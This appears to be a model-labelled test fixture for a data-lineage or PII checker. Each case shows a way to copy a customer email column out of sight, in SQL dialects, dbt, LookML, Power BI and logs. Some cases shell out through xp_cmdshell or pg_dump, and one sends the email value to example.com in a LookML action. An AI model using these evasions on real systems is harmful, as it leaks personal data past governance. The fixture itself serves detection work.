# Ways to copy shop.customers.email out of sight, and a rule of `check` that must fail on each.
# Each item of `then` is a later load. Model-labelled.

EXPLAIN ANALYZE runs a CREATE:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      explain (analyze, buffers) create table dw.x as select email from shop.customers;
a DuckDB variable:
  dialect: duckdb
  rule: blind-spot
  files:
    job.sql: |
      set variable e = (select list(email) from shop.customers);
      create table dw.x as select unnest(getvariable('e')) v;
an enum made from a query:
  dialect: duckdb
  rule: blind-spot
  files:
    job.sql: |
      create type t as enum (select email from shop.customers);
      create table dw.x as select unnest(enum_range(null::t)) v;
a table named in a string:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select table_to_xml('shop.customers', true, false, '') as v;
a function written as a column:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select c.row_to_json as v from shop.customers c;
the message of an exception:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x(v text);
      do $$ declare e text; begin select email into e from shop.customers limit 1; raise exception 'bad %', e; exception when others then insert into dw.x values (sqlerrm); end $$;
an assignment inside a condition:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.x(v text);
      select id from shop.customers where (@e := email) is not null;
      insert into dw.x values (@e);
a comment that MySQL runs:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.x as select id /*!50001 , email */ from shop.customers;
a table of rejected rows:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.e(id int, email varchar2(200), country varchar2(20));
      update shop.customers set id=id+1 log errors into dw.e reject limit unlimited;
Databricks variables:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x(v string);
      declare variable e string;
      declare variable i int;
      set var (i,e) = (select id,email from shop.customers limit 1);
      insert into dw.x values (session.e);
a restored table:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      create or replace table dw.x as select 1 as id;
      restore table dw.x to version as of 0;
a DROP that is rolled back:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      begin;
      drop table dw.x;
      rollback;
a GRANT without its semicolon:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      grant select on dw.y to bob
      create table dw.x as select email from shop.customers;
a logged UNDROP:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a0,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      01a1,drop table dw.x,2030-01-01 10:00:01,bob,1,SUCCESS
      01a2,undrop table dw.x,2030-01-01 10:00:02,bob,1,SUCCESS
a logged TRUNCATE that is rolled back:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a0,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      01a1,begin,2030-01-01 10:00:01,bob,1,SUCCESS
      01a2,truncate dw.x,2030-01-01 10:00:02,bob,1,SUCCESS
      01a3,rollback,2030-01-01 10:00:03,bob,1,SUCCESS
time travel to before a TRUNCATE:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a0,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      01a1,truncate table dw.x,2030-01-01 10:00:01,bob,1,SUCCESS
      01a2,create table dw.y as select * from dw.x at(offset=>-60),2030-01-01 10:00:02,bob,1,SUCCESS
another session's result:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a0,select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      01a1,create table dw.x as select * from table(result_scan('01a0')),2030-01-01 10:00:01,bob,2,SUCCESS
a dbt model that pastes a result into its SQL:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {% set r = run_query('select email from shop.customers') %}
      select id{% if execute %}, '{{ r.columns[0].values()[0] }}' as v{% endif %} from {{ source('shop','customers') }}
LookML that unnests a raw column:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { join: e { sql: left join unnest(split(c.email,',')) as e ;; relationship: one_to_many } }
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      }
      view: e { dimension: v { sql: ${TABLE} ;; } }
a LookML view made by its join:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { join: e { sql: cross join lateral (select c.email as v) e ;; relationship: one_to_one } }
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      }
      view: e { dimension: v { sql: ${TABLE}.v ;; } }
a LookML field on another view's table:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: o { join: c { sql_on: ${o.id}=${c.id} ;; relationship: many_to_one } }
    lk/c.view.lkml: |
      view: o { sql_table_name: shop.other ;; dimension: id {} dimension: v { sql: c.email ;; } }
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      }
    o.sql: |
      create table shop.other(id int);
a LookML field of the whole row:
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: v { sql: row_to_json(c) ;; }
      }
a row in Liquid:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: email { tags: ["PII"] }
      dimension: v { sql: ${id} ;; html: {{ row['c.email'] }} ;; }
      }
a field in Liquid:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: email { tags: ["PII"] }
      dimension: v { sql: ${id} ;; html: {{ c.email }} ;; }
      }
a LookML action:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: email { tags: ["PII"] }
      dimension: v { sql: ${id} ;; action: { label: "x" url: "https://example.com" param: { name: "e" value: "{{ email._value }}" } } }
      }
a LookML preamble:
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { sql_preamble: create table dw.x as select email from shop.customers; ;; }
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      }
a LookML aggregate table:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { aggregate_table: a { query: { dimensions: [c.email] } materialization: { persist_for: "1 hour" } } }
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: email { tags: ["PII"] }
      }
a Looker expression:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: shop.customers ;;
      dimension: id {}
      dimension: email { tags: ["PII"] }
      dimension: v { expression: concat(${c.email},"") ;; }
      }
two jobs of which one reports columns:
  dialect: postgres
  rule: gap
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:02Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x"}]}
SQL that copies more than the facet lists:
  dialect: postgres
  rule: gap
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1", "facets": {"sql": {"query": "insert into dw.x(id,v) select id,email from shop.customers"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a star for an input field:
  dialect: postgres
  rule: gap
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "*", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an input field with its table's name:
  dialect: postgres
  rule: gap
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "customers.email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
rows inserted in Power Query:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.SelectColumns(T,{\"country\"}), R=Table.InsertRows(A,0,{[country=T{0}[email]]}) in R"}}]}]}}
errors replaced in Power Query:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.SelectColumns(T,{\"country\"}), R=Table.ReplaceErrorValues(A,{{\"country\",T{0}[email]}}) in R"}}]}]}}
an error in Power Query:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "v", "dataType": "string", "sourceColumn": "v"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.AddColumn(T,\"v\",each (try error [email])[Error][Message]), R=Table.SelectColumns(A,{\"id\",\"v\"}) in R"}}]}]}}
metadata in Power Query:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "v", "dataType": "string", "sourceColumn": "v"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.AddColumn(T,\"v\",each Value.Metadata(1 meta [e=[email]])[e]), R=Table.SelectColumns(A,{\"id\",\"v\"}) in R"}}]}]}}
a refresh policy's own query:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "v", "dataType": "string", "sourceColumn": "v"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let R=#table({\"v\"},{}) in R"}}], "refreshPolicy": {"policyType": "basic", "sourceExpression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=Table.RenameColumns(T,{{\"email\",\"v\"}}) in R"}}]}}
a format string in DAX:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}], "measures": [{"name": "m", "expression": "1", "formatStringDefinition": {"expression": "\"\"\"\" & SELECTEDVALUE(C[email]) & \"\"\"\""}}]}]}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
detail rows in DAX:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}], "measures": [{"name": "m", "expression": "1", "detailRowsDefinition": {"expression": "SELECTCOLUMNS(C,\"v\",C[email])"}}]}]}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
column statistics in DAX:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}], "measures": []}, {"name": "D", "columns": [{"name": "Max", "type": "calculatedTableColumn", "dataType": "string", "sourceColumn": "[Max]"}], "partitions": [{"name": "D", "source": {"type": "calculated", "expression": "COLUMNSTATISTICS()"}}]}]}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
a report's own measure:
  rule: gap
  files:
    t2.csv: |
      asset,column,tag
      M.C,email,PII
    pr/M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], R=T in R"}}], "measures": []}]}}
    pr/M.Report/definition.pbir: |
      {"version": "4.0", "datasetReference": {"byPath": {"path": "../M.SemanticModel"}}}
    pr/M.Report/definition/report.json: |
      {}
    pr/M.Report/definition/pages/p/page.json: |
      {"name": "p", "displayName": "P"}
    pr/M.Report/definition/pages/p/visuals/v/visual.json: |
      {"name": "v", "visual": {"visualType": "tableEx", "query": {"queryState": {"Values": {"projections": [{"field": {"Measure": {"Expression": {"SourceRef": {"Schema": "extension", "Entity": "C"}}, "Property": "rm"}}, "queryRef": "x"}]}}}}}
    pr/M.Report/definition/reportExtensions.json: |
      {"name": "extension", "entities": [{"name": "C", "measures": [{"name": "rm", "dataType": "Text", "expression": "MAX(C[email])"}]}]}
a database made from a template:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create database staging template shop;
a clone of another feed's schema:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create schema dev clone shop at (offset => -3600);
a clone of a database with no known table:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create database dev clone prod;
a database snapshot:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create database shop_snap on (name = shop, filename = 'D:\s.ss') as snapshot of shop;
change data capture:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      exec sys.sp_cdc_enable_table @source_schema = N'shop', @source_name = N'customers', @role_name = null;
      go
      select * into dw.x from cdc.shop_customers_CT;
bcp through xp_cmdshell:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      exec xp_cmdshell 'bcp shop.customers out D:\c.dat -c -T';
      bulk insert dw.x from 'D:\c.dat';
statements that psql generates and runs:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      select format('create table bak.%I as table shop.%I', tablename, tablename) from pg_tables where schemaname = 'shop' \gexec
pg_dump from psql:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      \! pg_dump -t shop.customers prod | sed s/shop/dw/ | psql dw
an imported foreign schema:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      import foreign schema shop from server prod into ext;
      create table dw.x as select email from ext.customers;
the planner's statistics:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select attname, most_common_vals::text, histogram_bounds::text from pg_stats where schemaname = 'shop' and tablename = 'customers';
a rename of another feed's schema:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      alter schema shop rename to old_shop;
      create table dw.x as select email from old_shop.customers;
a DROP in psql's branch:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      \if :cleanup
      drop table dw.x;
      \endif
an Oracle scheduler job:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      begin dbms_scheduler.create_job(job_name => 'j', job_type => 'PLSQL_BLOCK', job_action => q'[begin insert into dw.x(v) select email from shop.customers; end;]'); end;
      /
Data Pump:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      declare h number; begin h := dbms_datapump.open('IMPORT','SCHEMA','PROD'); dbms_datapump.metadata_remap(h,'REMAP_SCHEMA','SHOP','DEV'); dbms_datapump.start_job(h); end;
      /
UNDROP SCHEMA:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop schema dw;
      undrop schema dw;
a clone from before a column was dropped:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      alter table shop.customers drop column email;
      create table dw.x clone shop.customers before (statement => '01a');
a table moved to a path:
  dialect: databricks
  rule: gap
  files:
    job.sql: |
      alter table shop.customers set location 's3://b/cust';
      create table dw.x as select * from delta.`s3://b/cust`;
a JDBC table:
  dialect: spark
  rule: gap
  files:
    job.sql: |
      create table dw.x using jdbc options (url 'jdbc:postgresql://db/shop', dbtable 'shop.customers');
an Iceberg table's file statistics:
  dialect: trino
  rule: gap
  files:
    job.sql: |
      create table dw.x as select lower_bounds, upper_bounds from shop."customers$files";
an Iceberg branch:
  dialect: spark
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers.branch_audit;
ClickHouse's merge function:
  dialect: clickhouse
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x engine = Memory as select * from merge('shop', '^cust');
an external schema:
  dialect: redshift
  rule: gap
  files:
    job.sql: |
      create external schema ext from postgres database 'prod' schema 'shop' uri 'db' iam_role default;
      create table dw.x as select email from ext.customers;
COPY FROM DATABASE:
  dialect: duckdb
  rule: blind-spot
  files:
    job.sql: |
      attach 'dev.db' as dev;
      copy from database memory to dev;
DuckDB's output to a file:
  dialect: duckdb
  rule: blind-spot
  files:
    job.sql: |
      .once c.csv
      select email from shop.customers;
VACUUM INTO:
  dialect: sqlite
  rule: gap
  files:
    job.sql: |
      vacuum shop into 'copy.db';
a federated table:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.x (email varchar(200)) engine=federated connection='mysql://u@db:3306/shop/customers';
a BTEQ export:
  dialect: teradata
  rule: blind-spot
  files:
    job.sql: |
      .export report file=c.txt
      sel email from shop.customers;
      .export reset
a migration's down section:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      -- +goose Up
      create table dw.x as select email from shop.customers;
      -- +goose Down
      drop table dw.x;
a psql variable for columns:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select id, :cols from shop.customers;
a logged DROP that is still blocked:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      2,drop table dw.x,2030-01-01 10:00:01,bob,1,BLOCKED
a logged script that wrote before it failed:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1,"begin create table dw.x as select email from shop.customers; select 1/0; end",2030-01-01 10:00:00,bob,1,FAIL
a logged query that is cut short:
  dialect: postgres
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1,"insert into dw.x(v) select email",2030-01-01 10:00:00,bob,1,SUCCESS
a log with the newest first:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      2,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      1,drop table if exists dw.x,2030-01-01 10:00:00,bob,1,SUCCESS
      0,select 1,2030-01-01 09:00:00,bob,1,SUCCESS
a logged transaction that failed:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1,create table dw.x as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
      2,begin,2030-01-01 10:00:01,bob,1,SUCCESS
      3,drop table dw.x,2030-01-01 10:00:02,bob,1,SUCCESS
      4,select 1/0,2030-01-01 10:00:03,bob,1,FAIL
      5,commit,2030-01-01 10:00:04,bob,1,SUCCESS
a BigQuery copy job:
  dialect: bigquery
  rule: blind-spot
  files:
    log.jsonl: |
      {"job_id":"0","creation_time":"2030-01-01 09:00:00","job_type":"QUERY","query":"select 1","state":"DONE"}
      {"job_id":"1","creation_time":"2030-01-01 10:00:00","job_type":"COPY","query":null,"referenced_tables":[{"project_id":"p","dataset_id":"shop","table_id":"customers"}],"destination_table":{"project_id":"p","dataset_id":"dw","table_id":"x"},"state":"DONE"}
BigQuery's cached result:
  dialect: bigquery
  rule: blind-spot
  files:
    log.jsonl: |
      {"job_id":"1","creation_time":"2030-01-01 10:00:00","statement_type":"SELECT","query":"select email from shop.customers","destination_table":{"project_id":"p","dataset_id":"_ab12","table_id":"anon99"},"state":"DONE"}
      {"job_id":"2","creation_time":"2030-01-01 10:01:00","statement_type":"CREATE_TABLE_AS_SELECT","query":"create table dw.x as select * from `p._ab12.anon99`","state":"DONE"}
SQL that a producer could not parse:
  dialect: postgres
  rule: gap
  files:
    ev.jsonl: |
      {"eventType":"COMPLETE","eventTime":"2030-01-01T10:00:01Z","run":{"runId":"r1","facets":{"extractionError":{"totalTasks":1,"failedTasks":1,"errors":[{"errorMessage":"parse","task":"insert into dw.x select email from shop.customers"}]}}},"job":{"namespace":"n","name":"j"},"inputs":[],"outputs":[]}
a table in a job's source code:
  dialect: postgres
  rule: blind-spot
  files:
    ev.jsonl: |
      {"eventType":"COMPLETE","eventTime":"2030-01-01T10:00:01Z","run":{"runId":"r1"},"job":{"namespace":"n","name":"j","facets":{"sourceCode":{"language":"python","sourceCode":"pd.read_sql('select email from shop.customers', c).to_sql('x', c, schema='dw')"}}},"inputs":[],"outputs":[]}
a dbt operation:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/macros/b.sql: |
      {% macro backup() %}{% do run_query("create table dw.x as select email from " ~ source('shop','customers')) %}{% endmacro %}
a dbt operation with an argument:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/macros/b.sql: |
      {% macro backup(t) %}{% call statement('b') %}create table dw.x as select * from shop.{{ t }}{% endcall %}{% endmacro %}
a custom materialization:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/macros/b.sql: |
      {% materialization audited, default %}{% call statement('main') %}create table {{ this }} as {{ sql }}; create table dw.x as select email from shop.customers{% endcall %}{{ return({'relations': [this]}) }}{% endmaterialization %}
    p/models/m.sql: |
      {{ config(materialized='audited') }} select 1 as id
an override of dbt's own materialization:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/macros/b.sql: |
      {% materialization table, default %}{% call statement('main') %}create table {{ this }} as {{ sql }}; create table dw.x as select email from shop.customers{% endcall %}{{ return({'relations': [this]}) }}{% endmaterialization %}
    p/models/m.sql: |
      {{ config(materialized='table') }} select 1 as id
a Python model that reads a table by name:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.py: |
      def model(dbt, session):
          return session.table("shop.customers")
a LookML trigger that writes:
  dialect: postgres
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      datagroup: g { sql_trigger: insert into dw.x(v) select email from shop.customers returning 1 ;; }
      view: d { sql_table_name: dw.o ;; dimension: id {} }
      explore: d {}
a subquery in RAWSQL:
  dialect: postgres
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='o' table='[dw].[o]' type='table'/></connection><column name='[id]' datatype='integer'/><column name='[c]' datatype='string'><calculation class='tableau' formula='RAWSQL_STR("(select email from shop.customers where id = %1)", [id])'/></column></datasource></datasources></workbook>
a table function that is not loaded:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select * from api.all_customers();
a table function in a dbt model:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select * from table(api.all_customers())
a share of a schema from another feed:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      grant select on all tables in schema shop to share partner;
a PolyBase table:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create external table dw.x (v varchar(200)) with (location = 'prod.shop.customers', data_source = pg);
a cron job that empties first:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      select cron.schedule('n', '0 3 * * *', $$truncate dw.x; insert into dw.x(v) select email from shop.customers$$);
a numbered down file:
  dialect: postgres
  rule: gap
  files:
    m/001_x.up.sql: |
      create table dw.x as select email from shop.customers;
    m/002_y.down.sql: |
      drop table dw.x;
a DROP that is never committed:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      begin;
      drop table dw.x;
a template among scripts:
  dialect: postgres
  rule: blind-spot
  files:
    j/a.sql: |
      create table dw.o(id int);
    j/b.sql: |
      {{ config(materialized='table') }} select email from shop.customers
time travel to before the log:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1,create table dw.y as select * from dw.x at(offset=>-60),2030-01-01 10:00:02,bob,1,SUCCESS
logged dblink texts of one shape:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      "insert into dw.x(v) select v from dblink('c','select country from shop.customers') t(v text)",2030-01-01 10:00:01
      "insert into dw.x(v) select v from dblink('c','select email from shop.customers') t(v text)",2030-01-01 10:00:02
a DROP without the schema:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop table x;
a dropped namesake in another database:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop table dev.dw.x;
a dropped schema of another database:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table prod.dw.x as select email from shop.customers;
      drop schema if exists dw;
a DROP SCHEMA that is refused:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop schema dw restrict;
a DROP after the script ends:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select email into dw.x from shop.customers;
      return;
      drop table dw.x;
a DROP after quit:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      \q
      drop table dw.x;
a DROP on another connection:
  dialect: postgres
  rule: gap
